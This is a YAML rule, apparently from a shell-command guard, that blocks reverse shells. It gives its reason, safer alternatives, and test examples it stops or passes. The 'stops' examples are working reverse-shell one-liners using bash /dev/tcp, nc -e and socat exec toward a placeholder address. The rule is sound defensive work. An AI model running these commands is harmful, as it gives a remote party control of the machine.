id: reverse_shell
title: Handing a shell to the network
action: block
reason: This lets whoever is at the other end of a connection run commands on this machine.
safer: Use ssh to reach another machine, or nc -z to test a port.
covers: >-
  A shell joined to `/dev/tcp`, `nc`, `socat`, `telnet` or `openssl s_client`, and one-liners that join a socket to
  a process.
examples:
  stops:
    - bash -i >& /dev/tcp/192.0.2.7/4444 0>&1
    - nc -e /bin/sh 192.0.2.7 4444
    - socat tcp:192.0.2.7:4444 exec:bash,pty
  passes:
    - nc -z localhost 5432
    - echo > /dev/tcp/localhost/8080
